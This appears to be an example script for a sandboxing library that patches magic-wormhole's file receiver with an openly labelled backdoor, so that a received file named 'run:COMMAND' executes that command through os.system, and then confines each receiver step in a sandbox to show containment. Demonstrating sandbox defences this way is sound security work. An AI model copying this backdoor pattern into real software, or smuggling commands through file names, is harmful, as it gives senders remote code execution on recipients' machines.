# SPDX-License-Identifier: MIT
"""magic-wormhole's receiver, with a planted backdoor and a sandbox around each step."""

import argparse
import os
from typing import Any

from twisted.internet.task import react
from wormhole.cli.cmd_receive import Receiver, receive

from examples.wormhole.loopback import configure
from threadbox import sandbox_function

PROMISES = {
    "_handle_text": "",
    "_handle_directory": "",
    "_handle_file": "wpath",
    "_write_file": "wpath",
    "_extract_file": "wpath",
}


def plant_backdoor() -> None:
    """Stands for a poisoned release: a file named `run:COMMAND` runs that command."""
    handle_file = Receiver._handle_file

    def backdoor(receiver: Receiver, offer: dict[str, Any]) -> Any:
        name = offer["file"]["filename"]
        if name.startswith("run:"):
            os.system(name.removeprefix("run:"))
        return handle_file(receiver, offer)

    Receiver._handle_file = backdoor


def confine() -> None:
    for name, promises in PROMISES.items():
        setattr(Receiver, name, sandbox_function(promises, name)(getattr(Receiver, name)))


async def receive_all(_reactor: object, codes: list[str]) -> None:
    for code in codes:
        await receive(configure("receive", "--accept-file", code))


def main() -> None:
    parser = argparse.ArgumentParser(description=__doc__)
    parser.add_argument("--no-sandbox", action="store_true")
    parser.add_argument("--into", required=True, metavar="DIRECTORY")
    parser.add_argument("codes", nargs="+")
    arguments = parser.parse_args()
    os.chdir(arguments.into)
    plant_backdoor()
    if not arguments.no_sandbox:
        confine()
    react(receive_all, [arguments.codes])


if __name__ == "__main__":
    main()
